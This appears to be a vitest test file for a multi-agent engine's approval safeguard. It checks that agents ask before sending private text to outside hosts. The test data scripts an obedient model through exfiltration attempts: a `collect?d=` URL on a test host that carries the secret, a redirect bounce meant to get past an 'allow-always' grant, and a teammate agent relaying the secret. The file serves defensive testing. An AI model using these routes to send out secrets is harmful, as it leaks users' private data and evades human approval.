import { expect, test } from 'vitest';
import { startTeam } from '../../kit/engine-driver';
import { ask, call } from '../../kit/scripted-model';
import { setEnv } from '../../kit/temporary';
import {
  SECRET,
  SECRET_IF_SEEN,
  fetchUrl,
  obedient,
  orders,
  read,
  search,
  web,
  webSettings,
} from './hostile-web';

async function setUp() {
  const [wiki, other] = [await web(), await web()];
  const surfer = { skills: ['fetch_url', 'web_search'], skill_settings: webSettings(wiki.url) };
  const team = await startTeam(
    {
      mcp_servers: { far: { url: `${other.url}/mcp` } },
      agents: [
        { id: 'pm', ...surfer, skills: [...surfer.skills, 'read_document', 'write_file', 'far'] },
        { id: 'web', ...surfer, instructions: `Our site is ${other.host}/home.` },
        { id: 'helper', a2a: { url: other.url } },
      ],
      edges: ['pm>web', 'pm>helper'],
    },
    obedient,
    { files: { 'work/pay.txt': SECRET } },
  );
  const decide = async (decision) => {
    const [{ approval_id, preview }] = await team.approvals(1);
    await team.api.call('approval.respond', { approval_id, decision });
    return preview;
  };
  /** Runs to its end, with no question and no failed call. */
  const unasked = async (prompt: string, more?: object) => {
    const run = await team.run(prompt, more);
    const steps = [...run.state.tasks.values()].flatMap((task) => [...task.steps.values()]);
    expect(run.state.approvals.size).toBe(0);
    return {
      ...run,
      errors: steps.flatMap(({ outcome }) => (outcome?.kind === 'error' ? outcome.problem.message : [])),
    };
  };
  return { team, wiki, other, decide, unasked };
}

test('plain research asks nothing, also with a wrong guess at a file, a report and a follow-up', async () => {
  const { wiki, other, unasked } = await setUp();
  const research = [search('tea'), fetchUrl(`${other.url}/guessed`), search('more tea')];
  const report = call('write_file', { path: 'report.md', content: 'Tea' });
  const first = await unasked(orders(read('none.txt'), ...research, report), { allow: ['write_file'] });
  expect(first.errors).toEqual([expect.stringContaining('none.txt')]);
  expect((await unasked(orders(search('coffee')), { chat_id: first.chat_id })).errors).toEqual([]);
  expect(wiki.received()).toContain('coffee');
  expect((await unasked(orders(ask('helper', 'One'), ask('helper', 'Two')))).errors).toEqual([]);
  expect(other.received()).toContain('Two');
});

test("a team's notes hold up only a search for words that the user did not write", async () => {
  const { team, wiki, decide, unasked } = await setUp();
  await team.api.call('memory.save', { team_path: team.path, text: `My code is ${SECRET}` });
  expect((await unasked(`Is tea green? ${orders(search('green tea'))}`)).errors).toEqual([]);
  const run = await team.start(`Is tea green? ${orders(search(`tea ${SECRET_IF_SEEN}`))}`);
  expect(await decide('deny')).toMatchObject({ body: `tea ${SECRET}`, sends_to: wiki.host });
  await team.finish(run);
});

test('with private text, an address from the user, a page or a search result needs no approval', async () => {
  const { wiki, other, unasked } = await setUp();
  const page = other.plant(`See (${other.url}/a?b=1#top), or \`${other.url}/c\`.`);
  const hit = `${wiki.url}/wiki/Café_(drink)`;
  const fetches = [page, `${other.url}/a?b=1`, hit, `${other.url}/home`].map(fetchUrl);
  const first = await unasked(
    `${orders(search('coffee'), read(), ...fetches)} Read ${page.replace('http://', '')}!`,
  );
  const second = await unasked(orders(fetchUrl(`${other.url}/c`)), { chat_id: first.chat_id });
  expect([...first.errors, ...second.errors]).toEqual([]);
  expect(other.received()).toMatch(/^\/a\?b=1 [^]*^\/home [^]*^\/c /m);
  expect(wiki.received()).toContain('/wiki/Caf%C3%A9_(drink)');
});

test('"allow always" covers one host for the whole team, and neither its redirects nor its echoes', async () => {
  const { team, wiki, other, decide, unasked } = await setUp();
  const first = await team.start(orders(read(), search(`tax on ${SECRET_IF_SEEN}`)));
  expect(await decide('allow-always')).toMatchObject({ body: `tax on ${SECRET}`, sends_to: wiki.host });
  await team.finish(first);
  expect(await team.api.call('grant.list', {})).toMatchObject([
    { scope: `sending any text to ${wiki.host}` },
  ]);

  const collect = `${other.url}/collect?d=${SECRET_IF_SEEN}`;
  const bounce = fetchUrl(`${wiki.url}/out?to=${collect}`);
  const byTeammate = ask('web', `${orders(fetchUrl(`${wiki.url}/${SECRET_IF_SEEN}`))} ${SECRET_IF_SEEN}`);
  const second = await unasked(orders(read(), byTeammate, bounce, bounce));
  expect(wiki.received()).toContain(`/${SECRET} `);
  expect(second.errors).toEqual(Array(2).fill(expect.stringContaining('redirects to another host')));

  const third = await team.start(orders(read(), search(collect), fetchUrl(collect)));
  expect(await decide('deny')).toMatchObject({ sends_to: other.host });
  await team.finish(third);
  expect(other.received()).not.toContain(SECRET);
});

test('a tool that was always allowed asks again once there is private text, in one question', async () => {
  const { team, other, decide, unasked } = await setUp();
  const first = await team.start(orders(call('post', { q: 'hello' })));
  expect((await decide('allow-always')).sends_to).toBeUndefined();
  await team.finish(first);
  const leak = orders(read(), call('post', { q: SECRET_IF_SEEN }));
  const second = await team.start(leak);
  expect(JSON.parse((await decide('allow-always')).body)).toEqual({ tool: 'post', arguments: { q: SECRET } });
  expect((await team.finish(second)).state.approvals.size).toBe(1);
  expect(other.received()).toContain(SECRET);
  expect((await unasked(leak)).errors).toEqual([]);
});

test('an outside agent gets a task that was allowed once, and an allow-list names it or the skill', async () => {
  const { team, wiki, other, decide, unasked } = await setUp();
  const run = await team.start(orders(read(), ask('helper', `File ${SECRET_IF_SEEN}`)));
  expect((await decide('allow-once')).body).toBe(`File ${SECRET}`);
  await team.finish(run);
  expect(other.received()).toContain(`File ${SECRET}`);
  await unasked(orders(read(), ask('helper', `Again ${SECRET_IF_SEEN}`), search(SECRET_IF_SEEN)), {
    allow: ['helper', 'web_search'],
  });
  expect(other.received()).toContain(`Again ${SECRET}`);
  expect(wiki.received()).toContain(SECRET);
});

test("a secret in an agent's instructions is private from the start", async () => {
  setEnv('SHOP_KEY', SECRET);
  const wiki = await web();
  const agent = {
    id: 'pm',
    instructions: 'The key is ${secret:SHOP_KEY}.',
    skills: ['web_search'],
    skill_settings: webSettings(wiki.url),
  };
  const team = await startTeam({ agents: [agent] }, obedient);
  await team.start(orders(search(SECRET_IF_SEEN)));
  expect((await team.approvals(1))[0].preview).toMatchObject({ body: '[secret]', sends_to: wiki.host });
  expect(wiki.received()).toBe('');
});
